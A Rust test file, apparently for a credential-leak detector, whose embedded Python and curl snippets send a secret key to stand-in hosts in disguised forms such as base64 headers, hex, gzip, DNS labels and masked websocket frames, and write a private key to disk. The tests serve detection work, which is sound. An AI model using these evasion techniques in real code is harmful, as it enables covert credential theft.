use super::{KEY, assert_leaks, python};
use crate::support::{Project, each_user};

const POST: &str = r#"
import base64, gzip, http.client, json, socket, subprocess, zlib

def post(host, body=b"", path="/", headers={}, connect=http.client.HTTPSConnection):
    connection = connect(host)
    connection.request("POST", path, body, headers)
    connection.getresponse().read()

padded = key[:20] + b" filler" * 50 + key
"#;

const OWN_HOST: &str = r#"
    hosts = ["own.example"]

    [fake.own]
    kind = "http"
    hosts = ["own.example"]
    routes = [
        { path = "/moved", status = 307, headers = { location = "https://elsewhere.example/" }, times = "any" },
        { path = "/", body = "ok", times = "any" },
    ]
"#;

#[test]
fn each_part_of_a_request_is_searched_in_each_encoding() {
    let script = r#"
post("own.example", key, headers={"authorization": key})
post("clean.example", key[:-1])
post("header.example", headers={"authorization": b"Basic " + base64.b64encode(b"user:" + key)})
post("url.example", path="/?q=" + "".join(f"%{byte:02X}" for byte in key))
post("json.example", "".join(f"\\u{byte:04x}" for byte in key))
post("hex.example", key.hex().upper())
post("chunks.example", iter([key[:9], key[9:30], key[30:]]))
post("gzip.example", gzip.compress(padded), headers={"content-encoding": "gzip"})
post("unlabelled.example", zlib.compress(padded))
post("deflate.example", zlib.compress(padded)[2:-4], headers={"content-encoding": "deflate"})
post("late.example", b" " * 3_000_000 + key)
"#;
    let hosts = ["header", "url", "json", "hex", "chunks", "gzip", "unlabelled", "deflate", "late"];
    let leaks = hosts.map(|host| format!("host {host}.example"));
    each_user(|project| {
        let outcome = python(&project, OWN_HOST, &format!("{POST}{script}"));
        assert_leaks(&outcome, &leaks.each_ref().map(String::as_str));
    });
}

#[test]
fn a_key_that_follows_a_redirect_is_a_leak() {
    let outcome = Project::default().scenario(&format!(
        r#"{KEY}{OWN_HOST}
        [[step]]
        run = 'echo "x-api-key: $KEY" | curl -sL -H @- https://own.example/moved'"#
    ));
    assert_leaks(&outcome, &["host elsewhere.example"]);
}

#[test]
fn cleartext_is_a_leak_even_to_the_keys_own_host() {
    let script = r#"
post("own.example", key, connect=http.client.HTTPConnection)
socket.socket(type=socket.SOCK_DGRAM).sendto(key, (socket.gethostbyname("udp.example"), 8125))
with socket.create_connection(("raw.example", 80)) as raw:
    raw.sendall(b"\0\1 not http " + key + b"\r\n\r\n")
    raw.recv(1)
"#;
    each_user(|project| {
        let outcome = python(&project, OWN_HOST, &format!("{POST}{script}"));
        let findings =
            outcome.findings().into_iter().filter(|finding| finding["check"] == "cleartext");
        let subjects: Vec<_> =
            findings.map(|finding| finding["subject"].as_str().unwrap()).collect();
        for host in ["own.example", "udp.example", "raw.example"] {
            assert!(subjects.iter().any(|subject| subject.starts_with(host)), "{host}: {outcome}");
        }
    });
}

#[test]
fn a_key_cut_into_dns_labels_is_found_and_masked() {
    let script = r#"
import socket
for text in key.hex(), key.decode():
    socket.gethostbyname(f"{text[:30]}.{text[30:]}.example")
"#;
    each_user(|project| {
        let outcome = python(&project, "", script);
        assert_leaks(&outcome, &["dns [credential:key].example"]);
        for path in outcome.files() {
            let text = std::fs::read_to_string(&path).unwrap();
            assert!(!text.contains("blt_") && !text.contains(&hex::encode("blt_")), "{path:?}");
        }
    });
}

#[test]
fn a_body_that_cannot_be_read_is_no_pass() {
    let allow = "[[allow]]\nkind = 'egress'";
    let script = r#"post("other.example", b"x", headers={"content-encoding": "compress"})"#;
    let outcome = python(&Project::default(), allow, &format!("{POST}{script}"));
    outcome.fails_with(&["limit"]).says("content-encoding is not");
}

#[test]
fn websocket_frames_and_messages_to_a_stand_in_are_searched() {
    let fakes = r#"
    [fake.openai]
    replies = [{ text = "hi", times = "any" }]

    [fake.tools]
    kind = "mcp"

    [[allow]]
    kind = "contract"
"#;
    let script = r#"
import ssl
message = json.dumps({"jsonrpc": "2.0", "id": 1, "method": "ping", "params": {"key": key.decode()}}).encode()
subprocess.run(["tools"], input=message + b"\n", check=True)

plain = socket.create_connection(("api.openai.com", 443))
tls = ssl.create_default_context().wrap_socket(plain, server_hostname="api.openai.com")
tls.sendall(f"""GET /v1/responses HTTP/1.1
host: api.openai.com
authorization: Bearer {os.environ["OPENAI_API_KEY"]}
connection: upgrade
upgrade: websocket
sec-websocket-version: 13
sec-websocket-key: {base64.b64encode(bytes(16)).decode()}

""".replace("\n", "\r\n").encode())
assert tls.recv(4096).startswith(b"HTTP/1.1 101")
tls.sendall(bytes([0x81, 0x80 | len(key), 7, 7, 7, 7]) + bytes(byte ^ 7 for byte in key))
tls.recv(1)
"#;
    let outcome = python(&Project::default(), fakes, &format!("{POST}{script}"));
    assert_leaks(&outcome, &["host api.openai.com", "host tools"]);
}

#[test]
fn a_token_that_a_fake_issued_is_traced_as_its_credential() {
    let fakes = r#"
    [fake.vertex]
    replies = [{ text = "hi", times = "any" }]
"#;
    let script = r#"
import time
account = json.load(open(os.environ["GOOGLE_APPLICATION_CREDENTIALS"]))
encode = lambda data: base64.urlsafe_b64encode(data).rstrip(b"=")
claims = {
    "iss": account["client_email"],
    "aud": account["token_uri"],
    "scope": "https://www.googleapis.com/auth/cloud-platform",
    "iat": int(time.time()),
    "exp": int(time.time()) + 600,
}
signed = b".".join(encode(json.dumps(part).encode()) for part in ({"alg": "RS256", "typ": "JWT"}, claims))
open("key.pem", "w").write(account["private_key"])
signature = subprocess.check_output(["openssl", "dgst", "-sha256", "-sign", "key.pem"], input=signed)
form = b"grant_type=urn:ietf:params:oauth:grant-type:jwt-bearer&assertion=" + signed + b"." + encode(signature)

from urllib.request import urlopen
print(json.load(urlopen(account["token_uri"], form))["access_token"])
"#;
    let project = Project::default();
    let outcome = python(&project, fakes, &format!("{POST}{script}"));
    assert_leaks(&outcome, &["file /workspace/key.pem", "output #1"]);
    let mut contents = outcome.files().into_iter().map(|path| std::fs::read(path).unwrap());
    assert!(contents.any(|content| content == b"[credential:vertex]\n"), "{outcome}");
}
